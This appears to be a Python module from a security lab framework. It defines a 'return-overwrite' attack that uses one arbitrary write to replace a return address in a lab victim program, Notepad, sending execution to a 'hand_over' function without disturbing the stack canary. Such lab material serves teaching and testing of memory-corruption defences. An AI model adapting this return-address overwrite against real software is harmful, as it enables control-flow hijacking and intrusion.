"""An arbitrary write: changes the return address and nothing else, so a canary stays whole."""

from rewritelab.attacks.model import Attack, Attacker, Goal
from rewritelab.attacks.survey import WORD, survey
from rewritelab.attacks.victims.notepad import NOTEPAD, Notepad


def _run(attacker: Attacker) -> None:
    layout = survey(attacker)
    destination = layout.address("hand_over")

    target = Notepad(attacker.connect())
    target.edit()
    target.write(layout.return_slot, WORD.pack(destination))
    attacker.did(
        "replace the return address",
        f"one write of {destination:#x} (hand_over) at offset {layout.return_slot}",
    )

    attacker.did("return", "`save` makes edit_note return")
    target.save()
    target.quit()


ATTACK = Attack(
    "return-overwrite",
    "stack",
    "writes over the return address alone",
    NOTEPAD,
    Goal.HAND_OVER,
    _run,
    trials=1,
)
